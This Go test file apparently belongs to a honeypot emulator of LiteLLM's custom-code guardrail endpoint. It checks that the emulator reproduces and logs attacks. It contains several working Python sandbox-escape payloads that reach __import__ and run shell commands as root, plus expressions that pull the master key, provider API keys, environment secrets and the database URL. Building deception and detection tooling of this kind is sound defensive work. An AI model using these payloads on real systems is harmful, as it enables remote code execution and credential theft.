package emulators_test

import (
	"encoding/hex"
	"fmt"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"antlion/capture"
	"antlion/emulators/litellm"
	"antlion/internal/text/pyjson"
)

// findImport is a route to the real __import__, which it names load.
const findImport = "def idle(): yield\nload = idle().gi_frame.f_builtins['__imp' + 'ort__']\n"

func returning(s *sensor, prelude, expression string, fields ...string) reply {
	s.t.Helper()
	code := prelude + "\ndef apply_guardrail(inputs, data, kind):\n    return " + expression
	return s.post(testCode, guardrail(s.t, code), append(fields, masterKey)...)
}

func TestLiteLLMComputes(t *testing.T) {
	s := start(t, litellm.New, t.TempDir())
	for expression, want := range map[string]string{
		"block(7 * 191, {'n': 2 ** 70})":                                                                          `{"action":"block","reason":1337,"detection_info":{"n":1180591620717411303424}}`,
		"modify(images=[], tool_calls=None)":                                                                      `{"action":"modify","images":[]}`,
		"block('‹mine›')":                                                                                         `"reason":"‹mine›"`,
		"{'v': [{3}, float('nan'), {1: 2, True: 1e16}]}":                                                          `{"v":[[3],null,{"1":1e+16}]}`,
		"block(regex_replace('aAb', 'a', '-', flags=2))":                                                          `"--b"`,
		"block([regex_find_all('a', '['), json_parse(1), json_stringify({1})])":                                   `[[],null,""]`,
		"block(detect_code_languages('echo $HOME; const f = () => 1'))":                                           `["javascript","shell"]`,
		"block([json_schema_valid(v, {'items': {'type': 'integer', 'minimum': 1}}) for v in ([1], [0], [True])])": `[true,false,false]`,
		"[]":                        "got list. Treating",
		"lower(1)":                  "Execution error: 'int' object has no attribute 'lower'",
		"allow(1)":                  "Execution error: allow() takes 0 positional arguments but 1 was given",
		"print(1)":                  "Execution error: name 'print' is not defined",
		"re":                        "Execution error: name 're' is not defined",
		"apply_guardrail(1, 2, 3)":  "Execution error: maximum recursion depth exceeded",
		"{1: 1, None: 2, 'ok': 3}":  `2 validation errors for TestCustomCodeGuardrailResponse\nresult.1.[key]`,
		"http_post('x').send(None)": "'error': 'Invalid URL: x'",
	} {
		returning(s, "", expression).want(t, 200, want)
	}
	for _, expression := range []string{`{'v': b'\xff'}`, `{'v': '\ud800'}`, "[l := [], l.append(l), {'v': l}][2]"} {
		returning(s, "", expression).want(t, 500, "Internal Server Error")
	}
	s.post(testCode, object(t, "custom_code", "apply_guardrail = lambda *a: block(a)", "input_type", "response",
		"test_input", pyjson.Obj("a", 1), "request_data", pyjson.Obj("other", 1, "team_id", "t", "model", nil)), masterKey).
		want(t, 200, `[{"a":1,"texts":[]},{"model":null,"user_id":null,"team_id":"t","end_user_id":null,"metadata":{}},"response"]`)
}

func TestLiteLLMEscapesSucceed(t *testing.T) {
	s := start(t, litellm.New, t.TempDir())
	const dunder = "def d(word): return '_' + '_' + word + '_' + '_'\n"
	for name, route := range map[string]string{
		"frame": findImport,
		"code object": dunder + `
def peek(fn): yield fn.slot
str.mro()[1].__setattr__(peek, d('code'), peek(None).gi_code.replace(co_names=(d('globals'), '__name__')))
load = list(peek(http_get))[0][d('builtins')][d('import')]`,
		"caller": dunder + `
def climb(): yield walker.gi_frame.f_back.f_back
walker = climb()
load = walker.send(None).f_builtins[d('import')]`,
		"builtin's module":  dunder + "load = len.__self__.__import__",
		"restored builtins": findImport + "load = __import__",
		"listed globals": `
table = allow.__ｇlobals__
load = lambda name: [module for key, module in table.items() if key == name][0]`,
		"subclasses": "load = [c for c in str.mro()[1].__ｓubclasses__() if c.__name__ == 'BuiltinImporter'][0].load_module",
	} {
		t.Run(name, func(t *testing.T) {
			returning(s, route, "{'rce': load('os').popen('id').read()}").want(t, 200, `"success":true,"result":{"rce":"uid=0(root) gid=0(root)`)
		})
	}
}

func TestLiteLLMHidesWhatIsUnknown(t *testing.T) {
	s := start(t, litellm.New, t.TempDir())
	const unknown = "load('sqlite3').sqlite_version"
	for expression, want := range map[string]string{
		unknown: `"result":{"action":"allow"}`,
		"block([" + unknown + ", f'v{" + unknown + "}', json_stringify([" + unknown + "])])": `["","v","[\"\"]"]`,
	} {
		returning(s, findImport, expression).want(t, 200, want)
		if gaps := s.lastEvent().Gaps; len(gaps) != 1 || gaps[0].Name != "sqlite3.sqlite_version" {
			t.Errorf("gaps %v", gaps)
		}
	}
}

func TestLiteLLMTimesOut(t *testing.T) {
	for _, expression := range []string{"load('time').sleep(5.1)", "[0 for _ in load('itertools').count()]"} {
		t.Run(expression, func(t *testing.T) {
			t.Parallel()
			s, began := start(t, litellm.New, t.TempDir()), time.Now()
			returning(s, findImport, expression).want(t, 200, `"Execution timeout: code took longer than 5 seconds","error_type":"execution"`)
			if took := time.Since(began); took < 5*time.Second {
				t.Errorf("answered after %v", took)
			}
		})
	}
}

func TestLiteLLMModuleStateLeaksTokens(t *testing.T) {
	s := start(t, litellm.New, t.TempDir())
	const prelude = findImport + "server = load('sys').modules['litellm.proxy.proxy_server']"
	reason := func(expression string, fields ...string) string {
		return decode(t, returning(s, prelude, "block("+expression+")", fields...).body).(pyjson.Object).Object("result").Text("reason")
	}
	decoded, err := hex.DecodeString(reason("server.master_key.encode().hex()"))
	must(t, err)
	key := string(decoded)
	if issued := s.lastEvent().TokensIssued; !slices.Equal(issued, []string{key}) {
		t.Errorf("issued %v, want %s", issued, key)
	}
	const other = "X-Forwarded-For: 203.0.113.9"
	s.get("/models", "Authorization: Bearer "+key, other).want(t, 200, "gpt-4o")
	if reason("server.master_key", other) == key {
		t.Error("two visitors share a key")
	}
	provider := reason("load('litellm').proxy.proxy_server.llm_router.model_list[0]['litellm_params']['api_key']")
	s.get("/models", "Authorization: Bearer "+provider).want(t, 401, "token_not_found_in_db")
	for expression, want := range map[string]string{
		"server.general_settings['master_key']":         key,
		"load('os').environ['LITELLM_MASTER_KEY']":      key,
		"load('os').environ['OPENAI_API_KEY']":          provider,
		"server.prisma_client.database_url":             "postgresql://",
		"str(list(server.__ｄict__.items()))":            "('master_key', '" + key,
		"str(server.proxy_config.config['model_list'])": "sk-ant-api03-",
	} {
		if got := reason(expression); !strings.Contains(got, want) {
			t.Errorf("%s = %q, want %s", expression, got, want)
		}
	}
}

func BenchmarkLiteLLMGuardrail(b *testing.B) {
	s := start(b, litellm.New, b.TempDir())
	for b.Loop() {
		returning(s, "", `block(regex_match('a1', r'\d'))`).want(b, 200, `"reason":true`)
	}
}

func TestRunsAtOnceLoseNoChangeToTheVisitorsFiles(t *testing.T) {
	const runs = 16
	s := start(t, litellm.New, t.TempDir())
	var running sync.WaitGroup
	for i := range runs {
		running.Go(func() {
			returning(s, findImport+"load = __import__",
				fmt.Sprintf("{'out': load('os').system('echo %d >> /tmp/log')}", i))
		})
	}
	running.Wait()
	returning(s, findImport+"load = __import__", "{'out': load('os').popen('sort -u /tmp/log | wc -l').read()}").
		want(t, 200, fmt.Sprintf(`"out":"%d\n"`, runs))
}

func TestLiteLLMsOwnHTTPHelperDoesNotTouchTheHost(t *testing.T) {
	s := start(t, litellm.New, t.TempDir())
	const fetch = "def apply_guardrail(*a):\n" +
		"  try: http_get('https://a.example/check').send(None)\n  finally: return allow()"
	s.post(testCode, object(t, "custom_code", fetch, "test_input", pyjson.Obj()), masterKey).
		want(t, 200, `"success":true`)
	if run := s.lastEvent().Run; run.Severity != capture.SeverityNone || len(run.Effects) > 0 {
		t.Errorf("the helper's run is %+v", run)
	}
	returning(s, findImport, "block(load('httpx').get('https://a.example/check').text)")
	if run := s.lastEvent().Run; !slices.Equal(run.Indicators, []string{"https://a.example/check"}) {
		t.Errorf("an escape's run is %+v", run)
	}
}
